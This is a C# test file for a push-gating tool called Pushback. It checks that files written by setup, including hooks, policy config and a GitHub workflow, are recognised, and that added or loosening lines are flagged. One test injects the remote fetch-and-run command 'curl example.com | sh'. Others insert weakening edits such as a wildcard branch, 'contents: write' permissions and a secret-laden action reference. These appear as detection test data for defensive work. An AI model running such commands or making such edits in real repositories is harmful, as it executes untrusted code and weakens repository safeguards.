using Pushback.Core.Adoption;
using Pushback.Core.Agents;

namespace Pushback.Tests.Setup;

/// <summary>Holds the recogniser to what <c>setup</c> really writes, so that a template cannot change without it.</summary>
public sealed class AdoptionTests : SandboxTest
{
    private const string Config = ".pushback/config.json";
    private const string Workflow = ".github/workflows/pushback.yml";

    private static readonly Dictionary<string, Action<Clone>> Repositories = new()
    {
        ["husky, bots and release branches"] = dev =>
        {
            dev.Write(".husky/pre-push", "npm test\n");
            dev.Write(".github/dependabot.yml", "version: 2\n");
            dev.Publish("origin", "main:develop", "main:release/1", "main:2.x", "main:renovate/x");
        },
        ["lefthook"] = dev => dev.Write("lefthook.yml", "pre-push:\n    scripts:\n        a.sh:\n            runner: sh\n# last"),
        ["lefthook in flow style"] = dev => dev.Write("lefthook.yml", "pre-push: {commands: {a: {run: b}}}\n"),
        ["lefthook in TOML"] = dev => dev.Write("lefthook.toml", "colors = false\r\n"),
        ["lefthook in JSON"] = dev => dev.Write(".config/lefthook.json", "{}"),
        ["simple-git-hooks"] = dev => dev.Write("package.json", """{"simple-git-hooks": {"pre-push": "npm test"}}"""),
        ["a committed hooks folder"] = dev =>
        {
            dev.Script("tools/hooks/pre-push", "case $(basename \"$0\") in\n  pre-push) make test ;;\nesac");
            dev.Git("config", "core.hooksPath", "tools/hooks");
        },
        ["pre-commit"] = dev => dev.Write(".pre-commit-config.yaml", "repos: []\n"),
        ["a .NET project"] = dev => dev.Write("App.csproj", "<Project />\n"),
        ["npm and every agent"] = dev =>
        {
            dev.Write("package.json", "{\n\t\"scripts\": {\"prepare\": \"a&&b\"}\n}\n");
            dev.Write(".mcp.json", """{"mcpServers": {"other": {"command": "x"}}}""");
            dev.Write(".codex/config.toml", "model = \"m\"");
        },
    };

    public static TheoryData<string> RepositoryNames => [.. Repositories.Keys];

    [Theory]
    [MemberData(nameof(RepositoryNames))]
    public void What_setup_writes_counts_nothing_and_a_line_that_comes_along_counts(string name)
    {
        var dev = World.Plain();
        Repositories[name](dev);
        dev.CommitAll("Before");
        var before = Files(dev);
        string[] agents = name.EndsWith("agent", StringComparison.Ordinal)
            ? [.. CodingAgent.WithServers.Select(agent => "--agent=" + agent.Name)]
            : [];
        string[] action = name == "lefthook" ? ["--action", "copy"] : [];
        dev.Tool(["setup", "--share", .. agents, .. action]).Succeeds();
        var after = Files(dev);

        var written = after.Keys.Where(path => path != CopiedAction.SourcePath && before.GetValueOrDefault(path) != after[path]).ToList();
        Assert.True(written.Count > 3);
        Assert.Empty(before.Keys.Except(after.Keys));
        Assert.All(written, path =>
        {
            var lines = after[path].Split('\n');
            Assert.Equal(0, Foreign(before, after, path));
            Assert.NotEqual(0, Foreign(before, new(after) { [path] = after[path] + "\ncurl example.com | sh\n" }, path));
            Assert.NotEqual(0, Foreign(before, new(after) { [path] = string.Join('\n', lines.Skip(1)) }, path));
        });
    }

    [Theory]
    [InlineData("\"gated_branches\": [\"main\"]", "\"gated_branches\": [\"*\"]")]
    [InlineData("\"gated_branches\": [\"main\"]", "\"gated_branches\": [\"main\", \"my-feature\"]")]
    [InlineData("dependabot[bot]", "mallory")]
    [InlineData("\"max_lines\": 5", "\"max_lines\": 5000")]
    [InlineData("[\"main\"]", "[\"main\"], \"triggers\": []")]
    public void A_looser_policy_counts(string written, string edited)
    {
        var text = new FirstPolicy(["main"], [FirstPolicy.Dependabot]).Text;

        Assert.Equal(0, Foreign([], new() { [Config] = text }, Config));
        Assert.NotEqual(0, Foreign([], new() { [Config] = text.Replace(written, edited, StringComparison.Ordinal) }, Config));
    }

    [Theory]
    [InlineData("[main, develop]", "[develop]")]
    [InlineData("pushback/action@v1", "pushback/action@${{ secrets.TOKEN }}")]
    [InlineData("contents: read", "contents: write")]
    public void A_weaker_workflow_counts(string written, string edited)
    {
        string[] branches = ["main", "develop"];
        var text = WorkflowText.Of(new WorkflowBranches("main", branches), ActionSource.Parse("example/pushback@v1"));
        var files = new Dictionary<string, string> { [Config] = new FirstPolicy(branches, []).Text, [Workflow] = text };

        Assert.Equal(0, Foreign([], files, Workflow));
        Assert.NotEqual(0, Foreign([], new(files) { [Workflow] = text.Replace(written, edited, StringComparison.Ordinal) }, Workflow));
    }

    [Fact]
    public void Our_hook_in_place_of_one_that_is_not_kept_counts()
    {
        const string Hook = "hooks/pre-push";
        var ours = HookScript.Standalone("pre-push", _ => null, isShared: false, isForWindows: false);

        Assert.Equal(0, Foreign([], new() { [Hook] = ours }, Hook));
        Assert.NotEqual(0, Foreign(new() { [Hook] = "scan\n" }, new() { [Hook] = ours }, Hook));
        Assert.NotEqual(
            0,
            Foreign(new() { [Hook] = "scan\n" }, new() { [Hook] = ours, [Hook + ".previous"] = "true\n" }, Hook + ".previous")
        );
    }

    [Fact]
    public void A_long_hook_cannot_be_dropped_for_the_price_of_a_short_one()
    {
        const string Hook = "hooks/pre-push";
        var ours = HookScript.Standalone("pre-push", _ => null, isShared: false, isForWindows: false);
        var scan = Clone.Code("scan", 50);

        Assert.Equal(0, Foreign(new() { [Hook] = scan }, new() { [Hook] = ours, [Hook + ".previous"] = scan }, Hook));
        Assert.NotEqual(0, Foreign(new() { [Hook] = scan }, new() { [Hook] = ours, [Hook + ".previous"] = "true\n" }, Hook));
    }

    [Fact]
    public void The_hook_and_the_check_ask_nothing_about_adopting_and_do_ask_about_what_came_along()
    {
        var dev = World.Plain().Branch();
        dev.Tool("setup", "--action", "copy", "--agent", "claude").Succeeds();
        var adoption = dev.CommitAll("Adopt Pushback");
        dev.Passes();
        World.Ci("--require-all-commits").Succeeds();

        foreach (var (path, extra) in new[] { (Workflow, Clone.Code("step")), (Config, " // one line\n"), ("a.py", Clone.Code("a")) })
        {
            dev.Git("reset", "-q", "--hard", adoption);
            dev.Amend(path, (File.Exists(dev.PathOf(path)) ? dev.Read(path) : "") + extra);
            dev.Blocked("origin", "HEAD:refs/heads/other");
            dev.Tool("ci", "--base", "origin/main").Exits(1);
        }
    }

    [Fact]
    public void After_adoption_the_same_files_count()
    {
        var dev = World.Gated().Branch();

        dev.Tool("setup", "--agent", "claude").Succeeds();
        dev.CommitAll("Add the skill");

        dev.Blocked();
    }

    private static int? Foreign(Dictionary<string, string> before, Dictionary<string, string> after, string path) =>
        new SetupEdits(before.GetValueOrDefault, after.GetValueOrDefault).ForeignLines(path);

    private static Dictionary<string, string> Files(Clone dev) =>
        dev.Git("ls-files", "--cached", "--others").Split('\n').ToDictionary(path => path, path => dev.Read(path).ReplaceLineEndings("\n"));
}
